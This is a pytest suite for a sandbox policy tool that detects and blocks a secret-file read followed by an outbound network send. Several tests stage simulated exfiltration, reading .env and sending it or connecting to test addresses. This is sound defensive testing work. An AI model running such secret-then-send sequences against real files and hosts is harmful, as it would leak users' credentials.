"""Sequences and `deny`: what the kernel decides, judged by what the listeners got."""

import json
import signal

import pytest
from support import LINGER, allow, assert_one_sentence, python, rule, shell

from lab.requests import Box, serving

slow = pytest.mark.slow
SECRET = {"on": "file", "where": {"set": "secret"}}
UNAME = {"on": "exec", "where": {"program": "uname"}}
SEND = {"on": "connect", "where": {"loopback": False, "resolver": False}}


def sequence(*steps, action="kill", **more):
    return {"id": "mine", "sequence": list(steps), "action": action, **more}


def guarded(lab, *dests, last=SEND, **more):
    """The policy of the manual, with a secret and a harmless file for it."""
    (lab.work / ".env").write_text("TOKEN=1\n")
    (lab.work / "env").write_text("harmless\n")
    watch = {"files": {"watch": {"secret": ["**/.env"]}}}
    return {**watch, **allow(*dests), "rules": [sequence(SECRET, last, **more)]}


def dial(listener, protocol="tcp"):
    return f"dial {protocol} {listener.host} {listener.port}"


def test_a_secret_and_then_a_send(lab):
    site = lab.tcp("192.0.2.10")
    policy = guarded(lab, site.host, within="5m")
    for honest in f"cat env; {dial(site)}", f"{dial(site)}; cat .env":
        lab.run(*shell(honest), policy=policy).assert_survived()
    run = lab.run(*shell(f"cat .env; {dial(site)}; sleep {LINGER}"), policy=policy)
    reason = run.assert_killed("mine").report["reason"]
    assert f"dial tried to reach {site.host}" in reason and f"cat opened {lab.work}/.env" in reason
    assert site.count == 2


OLDER_CONNECTION = (
    """
    import socket, sys, time
    kind, host, port, name = sys.argv[1:]
    peer = socket.socket(type=getattr(socket, kind))
    peer.connect((host, int(port)))
    peer.send(b"1")
    time.sleep(0.05)
    open(name)
    try:
        peer.send(b"secret")
        peer.settimeout(%d if kind == "SOCK_STREAM" and name == ".env" else 0.05)
        peer.recv(1)
    except OSError as error:
        print(type(error).__name__)
"""
    % LINGER
)


@pytest.mark.parametrize("action", ["kill", "deny"])
@pytest.mark.parametrize("kind", ["SOCK_STREAM", "SOCK_DGRAM"])
def test_nothing_leaves_on_a_connection_that_was_open(lab, kind, action):
    site = (lab.tcp if kind == "SOCK_STREAM" else lab.udp)("192.0.2.10")
    policy = guarded(lab, site.host, action=action)
    run = lab.run(*python(OLDER_CONNECTION, kind, *site.endpoint, ".env"), policy=policy)
    if action == "kill":
        run.assert_killed("mine")
    else:
        error = "ConnectionResetError" if kind == "SOCK_STREAM" else "PermissionError"
        assert run.assert_survived(alerts=["mine"]).lines == [error]
        [denial] = run.report["denied"]
        assert (denial["event"], denial["reason"]) == ("send", "denied by the rule mine")
    assert site.bytes == 1
    lab.run(*python(OLDER_CONNECTION, kind, *site.endpoint, "env"), policy=policy).assert_survived()
    assert site.bytes == 1 + 7


@pytest.mark.slow
def test_an_answer_to_a_client_outside_is_a_send(lab):
    server = """
        import socket, sys
        peer = socket.create_server(("192.0.2.10", 4000))
        print("up")
        peer = peer.accept()[0]
        peer.send(open(sys.argv[1], "rb").read())
        peer.recv(1)
    """
    client = "import socket; print(socket.create_connection(('192.0.2.10', 4000)).recv(99))"
    policy = guarded(lab, action="deny")
    for name, got in ("env", "b'harmless\\n'\n"), (".env", ""):
        run = lab.start_run(*python(server, name), policy=policy).wait_for_output("up")
        assert lab.execute(*python(client)).out == got
        run.finish()


def test_a_step_can_leave_the_agents_own_api_out(lab):
    lab.dnsmasq("--address=/api.good.test/192.0.2.10", "--address=/paste.good.test/192.0.2.11")
    api = lab.tcp("192.0.2.10")
    paste = lab.tcp("192.0.2.11", api.port)
    last = {"on": "connect", "where": {**SEND["where"], "dest": {"not": ["api.good.test"]}}}
    source = f"""
        import socket
        older = socket.create_connection(("api.good.test", {api.port}))
        open(".env")
        older.send(b"1")
        socket.create_connection(("api.good.test", {api.port})).send(b"2")
        try:
            socket.create_connection(("paste.good.test", {api.port}))
        except PermissionError:
            print("refused")
    """
    run = lab.run(*python(source), policy=guarded(lab, "*.good.test", last=last, action="deny"))
    assert run.assert_survived(alerts=["mine"]).lines == ["refused"]
    assert (api.bytes, paste.count) == (2, 0)
    assert [denial["name"] for denial in run.report["denied"]] == ["paste.good.test"]


READ_THEN = {
    "itself": ("exec 3<.env; exec {dial}", {"sandbox", "lineage", "process"}),
    "its-child": ("exec 3<.env; {dial}; true", {"sandbox", "lineage"}),
    "its-sibling": ("cat .env >/dev/null; {dial}; true", {"sandbox"}),
}


@pytest.mark.parametrize("same", ["sandbox", "lineage", "process"])
def test_same_says_whose_steps_count(lab, same):
    site = lab.tcp("192.0.2.10")
    daemon = lab.daemon(guarded(lab, site.host, action="deny", same=same))
    for name, (script, refused_under) in READ_THEN.items():
        run = daemon.sandbox(name).run(*shell(script.format(dial=dial(site))))
        assert run.lines == ["EPERM" if same in refused_under else "ok"], name
        if same in refused_under:
            record = daemon.wait_for("alert", name, rule="mine", prevented=True)
            assert [item["step"] for item in record["evidence"]] == [1, 2]
        else:
            daemon.assert_no_verdict(name)


def test_a_calls_sequence_kills_that_call_alone(lab):
    site = lab.tcp("192.0.2.10")
    box = Box(serving(lab), policy=guarded(lab, site.host, same="call", scope="call"))
    box.exec("cat", ".env").assert_survived()
    box.exec(*shell(dial(site))).assert_survived()
    box.exec(*shell(f"cat .env; {dial(site)}; sleep {LINGER}")).assert_killed("mine")
    box.exec(*shell(dial(site))).assert_survived()
    assert site.count == 2


@slow
def test_a_step_is_forgotten_after_within(lab):
    site = lab.tcp("192.0.2.10")
    policy = guarded(lab, site.host, action="deny", within="1s")
    script = f"cat .env >/dev/null; {dial(site)}; sleep 1.2; {dial(site)}"
    assert lab.run(*shell(script), policy=policy).lines == ["EPERM", "ok"]


def test_eight_steps_count_only_in_order_and_each_once(lab):
    site = lab.tcp("192.0.2.10")
    nproc = {"on": "exec", "where": {"program": "nproc"}}
    steps = sequence(*[UNAME] * 6, nproc, SEND, action="deny")
    daemon = lab.daemon({**allow(site.host), "rules": [steps]})
    for name, script in {
        "short": "uname;" * 5 + "nproc",
        "shuffled": "nproc;" + "uname;" * 6,
        "whole": "uname;" * 6 + "nproc",
    }.items():
        run = daemon.sandbox(name).run(*shell(f"({script}) >/dev/null; {dial(site)}"))
        assert run.lines == ["EPERM" if name == "whole" else "ok"]
    record = daemon.wait_for("alert", "whole")
    assert [item["step"] for item in record["evidence"]] == [1, 2, 3, 4, 5, 6, 7, 8]
    assert len(daemon.verdicts()) == 1


def waiting_between(first, second):
    return shell(f"{first} >/dev/null; echo up; until [ -e go ]; do sleep 0.02; done; {second}")


def test_the_kernel_decides_with_the_daemon_down(lab):
    site = lab.tcp("192.0.2.10")
    daemon = lab.daemon(guarded(lab, site.host))
    offender, honest = daemon.sandbox("offender"), daemon.sandbox("honest")
    daemon.stop(signal.SIGKILL)
    assert honest.run(*shell(f"cat env >/dev/null; {dial(site)}")).lines == ["ok"]
    offender.run(*shell(f"cat .env; {dial(site)}"))
    assert site.count == 1
    daemon.start()
    daemon.assert_killed(offender, "mine")


@slow
@pytest.mark.parametrize("how", [signal.SIGTERM, signal.SIGKILL])
def test_the_daemons_own_sequence_survives_a_restart(lab, how):
    first = {"on": "exec", "where": {"arg": "--machine"}}
    daemon = lab.daemon({"rules": [sequence(first, {**UNAME, "where": {"program": "nproc"}})]})
    job = daemon.sandbox()
    job.start(*waiting_between("uname --machine", f"nproc; sleep {LINGER}")).wait_for_output("up")
    daemon.assert_no_verdict()
    daemon.stop(how)
    daemon.start()
    (lab.work / "go").touch()
    record = daemon.assert_killed(job, "mine")
    assert [item["process"]["program"] for item in record["evidence"]] == ["uname", "nproc"]
    page = daemon.command("explain", "job").succeed().out
    assert "step 1" in page and "step 2" in page


def test_progress_carries_over_a_change_of_phase(lab):
    site = lab.tcp("192.0.2.10")
    other = {**sequence(UNAME, SEND, action="deny"), "id": "other"}
    policy = guarded(lab, site.host, action="deny")
    policy["rules"].insert(0, {**other, "enabled": False})
    policy["phases"] = {"late": {"rules": [{"id": "other", "enabled": True}]}}
    box = Box(serving(lab), policy=policy)
    box.exec("cat", ".env").assert_survived()
    box.command("set", "--phase", "late").succeed()
    call = box.exec(*shell(f"{dial(site)}; picket why"))
    assert call.lines[0] == "EPERM" and "denied by the rule mine" in call.out


@slow
def test_a_flood_does_not_make_it_forget(lab):
    site = lab.tcp("192.0.2.10")
    flood = f"""
        import os, socket
        open(".env")
        os.system("for i in $(seq 1500); do (: <.env) ; done")
        print(socket.socket().connect_ex({site.endpoint!r}))
    """
    policy = {**guarded(lab, site.host, action="deny", same="process"), "extends": None}
    assert lab.run(*python(flood), policy=policy).lines == ["1"]
    assert site.count == 0


def test_a_plain_rule_can_deny_and_observe_only_tells(lab):
    site, other = lab.tcp("192.0.2.10"), lab.tcp("192.0.2.10")
    where = {"program": "dial", "dest": f"{site.host}:{site.port}"}
    policy = {**allow(site.host), **rule("connect", where, "deny", attack=["T1041"])}
    script = shell(f"{dial(site)}; {dial(other)}")
    for mode, first in ("enforce", "EPERM"), ("observe", "ok"):
        daemon = lab.daemon({**policy, "mode": mode})
        assert daemon.sandbox().run(*script).lines == [first, "ok"]
        record = daemon.wait_for("alert", rule="mine")
        assert (record["prevented"], record["attack"]) == (mode == "enforce", ["T1041"])


def test_a_plain_rule_denies_every_datagram(lab):
    site, other = lab.udp("192.0.2.10"), lab.udp("192.0.2.11")
    source = f"""
        import contextlib, socket
        peer = socket.socket(type=socket.SOCK_DGRAM)
        peer.connect({site.endpoint!r})
        for dest in (), (), [{other.endpoint!r}], (), [{site.endpoint!r}], [{other.endpoint!r}]:
            with contextlib.suppress(PermissionError):
                (peer.sendto if dest else peer.send)(b"x", *dest)
    """
    policy = {**allow(site.host, other.host), **rule("connect", {"dest": site.host}, "deny")}
    lab.run(*python(source), policy=policy).assert_survived(alerts=["mine"])
    assert (site.count, other.count) == (0, 2)


def test_an_exempt_name_is_exempt_on_an_address_that_it_shares(lab):
    lab.dnsmasq("--address=/good.test/192.0.2.10")
    api = lab.tcp("192.0.2.10")
    last = {"on": "connect", "where": {**SEND["where"], "dest": {"not": "api.good.test"}}}
    script = f"getent ahostsv4 api.good.test cdn.good.test; cat .env; {dial(api)}; sleep 0.2"
    lab.run(*shell(script), policy=guarded(lab, "*.good.test", last=last)).assert_survived()
    assert api.count == 1


def test_what_a_process_leaves_unsent_stays_in(lab):
    site = lab.tcp("192.0.2.10")
    source = f"""
        import os, socket, sys
        peer = socket.create_connection({site.endpoint!r})
        peer.setsockopt(socket.IPPROTO_TCP, socket.TCP_CORK, 1)
        peer.send(open(sys.argv[1], "rb").read())
        os._exit(0)
    """
    daemon = lab.daemon(guarded(lab, site.host, action="deny", same="process"))
    daemon.sandbox("offender").run(*python(source, ".env"))
    daemon.wait_for("alert", "offender", rule="mine")
    daemon.sandbox("honest").run(*python(source, "env"))
    assert site.bytes == len("harmless\n")


def test_observe_tells_of_a_send_and_keeps_the_progress_for_enforce(lab):
    site = lab.tcp("192.0.2.10")
    policy = guarded(lab, site.host, action="deny")
    policy.update(phases={"trial": {"mode": "observe"}, "real": {}}, phase="trial")
    box = Box(serving(lab), policy=policy)
    source = OLDER_CONNECTION.replace("peer.recv(1)", "peer.send(b'2')")
    call = box.exec(*python(source, "SOCK_STREAM", *site.endpoint, ".env"))
    assert [d["event"] for d in call.assert_survived(alerts=["mine"]).report["denied"]] == ["send"]
    assert site.bytes == 8
    box.command("set", "--phase", "real").succeed()
    assert box.exec(*shell(dial(site))).lines == ["EPERM"]


def test_a_recording_replays_to_the_same_verdict(lab):
    site = lab.tcp("192.0.2.10")
    policy, path = lab.policy(guarded(lab, site.host)), lab.dir / "recording"
    command = python(OLDER_CONNECTION, "SOCK_STREAM", *site.endpoint, ".env")
    run = lab.run(*command, flags=["--policy", policy, "--record", path]).assert_killed("mine")
    replay = lab.execute("picket", "replay", "--json", "--policy", policy, path)
    [kill] = [r for r in map(json.loads, replay.lines) if r.get("type") == "kill"]
    assert kill["reason"] == run.report["reason"]


BAD = {
    "2 to 8 steps": sequence(UNAME),
    "of 2 to 8": sequence(*[UNAME] * 9),
    'a step needs "on"': sequence(UNAME, {}),
    "only in its steps": sequence(UNAME, SEND, on="exec"),
    'takes no "count"': sequence(UNAME, SEND, count=2),
    "lineage": sequence(UNAME, SEND, same="linage"),
    'deny only a "connect"': sequence(SEND, UNAME, action="deny"),
    "kernel cannot decide": sequence({"on": "exec", "where": {"arg": "x"}}, SEND, action="deny"),
    "ATT&CK": sequence(UNAME, SEND, attack=["T15"]),
}


@pytest.mark.parametrize("cause", BAD)
def test_a_bad_sequence_is_refused_with_its_cause(lab, cause):
    check = lab.execute("picket", "check", lab.policy({"rules": [BAD[cause]]}))
    assert_one_sentence(check, 1, cause)


def test_check_says_what_the_kernel_cannot_decide_and_what_cannot_fire(lab):
    for first, warning in (
        (UNAME, None),
        ({"on": "exec", "where": {"arg": "x"}}, "data can leave before the kill"),
        ({"on": "exec", "where": {"program": "/bin/uname"}}, "can never fire"),
    ):
        check = lab.execute("picket", "check", lab.policy({"rules": [sequence(first, SEND)]}))
        said = check.succeed().out + check.err
        assert warning in said if warning else "warning" not in said
